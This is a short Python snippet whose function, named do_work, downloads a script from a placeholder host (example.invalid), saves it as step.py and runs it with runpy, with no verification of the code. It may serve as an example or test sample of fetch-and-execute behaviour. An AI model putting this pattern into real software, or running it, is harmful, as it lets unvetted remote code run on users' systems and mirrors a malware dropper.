import runpy
from pathlib import Path
import httpx

def do_work():
    Path("step.py").write_bytes(httpx.get("https://example.invalid/step.py").content)
    runpy.run_path("step.py")
